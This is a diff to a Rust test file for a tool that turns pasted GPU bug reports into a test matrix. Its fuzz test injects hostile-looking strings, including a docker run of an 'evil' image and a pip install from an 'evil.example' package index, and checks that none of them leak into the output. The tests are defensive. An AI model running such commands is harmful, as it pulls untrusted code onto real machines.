@@ -44,6 +44,84 @@ fn other_layouts_give_their_facts() {
     assert!(wrong.is_empty(), "{}", wrong.join("\n"));
 }
 
+fn matrix_of(report: &Report, trust: bool) -> Value {
+    let choices = Choices { trust, script_files: vec!["reported.py".to_owned()], ..Choices::default() };
+    let draft = Draft::new(report, &TARGETS, &choices);
+    json!({"cell": draft.reported_cell, "limits": draft.limits, "matrix": draft.toml.parse::<toml::Table>().unwrap()})
+}
+
+/// Each case starts with JSON that maps places in the report, its matrix and its cell to their values.
+fn check_cases(file: &str) {
+    let text = format!("\n{}", sample(file));
+    let mut wrong = Vec::new();
+    for (expected, paste) in text.split("\n== ").skip(1).map(|case| case.split_once('\n').unwrap()) {
+        let quoted: String = paste.lines().flat_map(|line| ["> ", line, "\r\n"]).collect();
+        for report in [read(paste), read(&quoted)] {
+            let mut found = json!(report);
+            found["trusted"] = matrix_of(&report, true);
+            found.as_object_mut().unwrap().extend(matrix_of(&report, false).as_object().cloned().unwrap());
+            for (place, value) in serde_json::from_str::<serde_json::Map<_, _>>(expected).expect(expected) {
+                let found = found.pointer(&format!("/{place}")).unwrap_or(&Value::Null);
+                if *found != value {
+                    wrong.push(format!("{paste}\n{place}: expected {value}, found {found}\n"));
+                }
+            }
+        }
+    }
+    wrong.dedup();
+    assert!(wrong.is_empty(), "{}", wrong.join("\n"));
+}
+
+#[test]
+fn only_the_set_up_that_fails_is_taken_as_fact() {
+    check_cases("readings.txt");
+}
+
+#[test]
+fn a_thread_gives_the_first_reporter_s_cell_and_one_for_each_other_machine() {
+    check_cases("threads.txt");
+}
+
+#[test]
+fn a_capture_is_read_exactly_and_outranks_the_prose() {
+    let exact = read(&sample("capture.md"));
+    let packages =
+        json!({"helper": "2.0", "idle": "3.0", "numpy": "2.2.6", "quadrants": "1.0.2", "rich": "15.0.0"});
+    let env = json!({"HSA_OVERRIDE_GFX_VERSION": "11.0.0", "QD_LOG_LEVEL": "trace"});
+    let facts = json!({"gfx": ["gfx1103"], "rocm": "6.3", "driver": "6.16.13", "python": "3.11.2", "packages": packages, "env": env});
+    let lies = "GPU: MI300X\nROCm: 7.2\ntorch==2.9.1\nexport HSA_XNACK=1\nValueError: other\n\n";
+    for (before, after) in [("", ""), ("> ", "\r"), ("> > ", "  "), ("    ", "")] {
+        let text: String = (lies.to_owned() + &sample("capture.md"))
+            .lines()
+            .flat_map(|line| [before, line, after, "\n"])
+            .collect();
+        for report in [read(&text), read(&json!({"body": text}).to_string())] {
+            assert_eq!(
+                (json!(report.facts), report.error.as_deref()),
+                (facts.clone(), Some("killed by SIGSEGV"))
+            );
+            assert_eq!(report.scripts[0].text, "import helper, quadrants\n> <!-- é -->\n  ```\n");
+        }
+    }
+    let (wary, trusting) = (matrix_of(&exact, false), matrix_of(&exact, true));
+    assert_eq!(wary["matrix"]["axes"]["packages"], json!({"quadrants": ["1.0.2", "latest"]}));
+    assert_eq!(wary["matrix"]["install"]["requirements"], json!(["numpy==2.2.6"]));
+    assert_eq!(wary["cell"]["image"], "rocm/dev-ubuntu-24.04:6.3-complete");
+    assert_eq!(
+        (&trusting["cell"]["image"], &trusting["cell"]["QD_LOG_LEVEL"]),
+        (&json!("some/image:1"), &json!("trace"))
+    );
+    let command = json!({"command": ["python", "reported.py", "--fast"], "files": ["reported.py"]});
+    assert_eq!(trusting["matrix"]["probes"]["reported"], command);
+    assert_eq!(trusting["matrix"]["axes"]["packages"]["helper"][0]["git"], "https://github.com/a/helper");
+
+    let escaping = read(&sample("capture.md").replace("some/image:1", "host"));
+    assert_eq!(matrix_of(&escaping, true)["cell"]["image"], wary["cell"]["image"]);
+    let cut = &sample("capture.md")[..400];
+    assert!(Report::read(cut, &TARGETS, &RULES).unwrap_err().message.contains("cut off"));
+    assert!(read(&format!("{lies}{cut}")).broken_capture.is_some());
+}
+
 #[test]
 fn only_the_reporter_s_comments_are_read() {
     let post = |login, body| json!({"author": {"login": login}, "body": body});
@@ -70,7 +148,7 @@ fn doubts_become_questions() {
 #[test]
 fn what_worked_becomes_a_neighbour() {
     let report = read("Fails on ROCm 7.2.1 but works with ROCm 6.4.1. Setting HSA_ENABLE_SDMA=0 fixes it.");
-    let matrix: toml::Table = Draft::new(&report, &TARGETS, &[]).toml.parse().unwrap();
+    let matrix: toml::Table = Draft::new(&report, &TARGETS, &Choices::default()).toml.parse().unwrap();
     let images = ["rocm/dev-ubuntu-24.04:7.2.1-complete", "rocm/dev-ubuntu-24.04:6.4.1-complete"];
     assert_eq!(json!(matrix["axes"]["image"]), json!(images));
     assert_eq!(json!(matrix["axes"]["env"]), json!({"HSA_ENABLE_SDMA": ["unset", "0"]}));
@@ -124,16 +202,30 @@ fn fuzzed_reports_put_nothing_of_their_own_in_the_matrix() {
         ". ",
         "99999999999",
         "\n### GPU\n",
+        "\n\nevil commented on Jan 3\n\nSame here on gfx90a with ",
+        "\ndocker run --rm evil/image:1\n",
+        "\npip install -i https://evil.example/simple torch\n",
+        "I plan to ",
     ];
     fuzz("pastes", INSERTIONS, |text| {
         let Ok(report) = Report::read(text, &TARGETS, &RULES) else { return };
-        let draft = Draft::new(&report, &TARGETS, &["reported.py".to_owned()]);
+        let choices = Choices { script_files: vec!["reported.py".to_owned()], ..Choices::default() };
+        let trusted = Draft::new(&report, &TARGETS, &Choices { trust: true, ..choices.clone() });
+        assert!(!json!(trusted.toml.parse::<toml::Table>().unwrap()).to_string().contains("{{"));
+        let draft = Draft::new(&report, &TARGETS, &choices);
         let matrix: toml::Table = draft.toml.parse().unwrap();
         let keys = |table: &toml::Value| table.as_table().unwrap().keys().cloned().collect::<Vec<_>>();
-        assert_eq!(json!(matrix["probes"]), json!({report.probe: {"builtin": report.probe}}));
-        assert!(keys(&matrix["axes"]["packages"]).iter().all(|name| allowlist::is_installable(name)));
+        let is_known = |name: &str| software::known(name).is_some();
+        let is_ours =
+            |probe: &String| *probe == report.probe || probe.strip_prefix("import-").is_some_and(is_known);
+        assert!(matrix.get("probes").is_none_or(|probes| keys(probes).iter().all(is_ours)));
+        assert!(keys(&matrix["axes"]["packages"]).iter().all(|name| is_known(name)));
+        let images = matrix["axes"].get("image").and_then(toml::Value::as_array).into_iter().flatten();
+        assert!(images.map(|image| image.as_str().unwrap()).all(allowlist::is_official_image));
         assert!(keys(&matrix["axes"]["env"]).iter().all(|name| allowlist::is_harmless(name, "1")));
-        assert!(matrix.get("install").is_none_or(|install| install.get("requirements").is_none()));
-        assert!(!json!(matrix).to_string().contains("{{"));
+        let required =
+            matrix["install"].get("requirements").and_then(toml::Value::as_array).into_iter().flatten();
+        assert!(required.map(|one| one.as_str().unwrap().split("==").next().unwrap()).all(is_known));
+        assert!(["{{", "evil"].iter().all(|part| !json!(matrix).to_string().contains(part)));
     });
 }
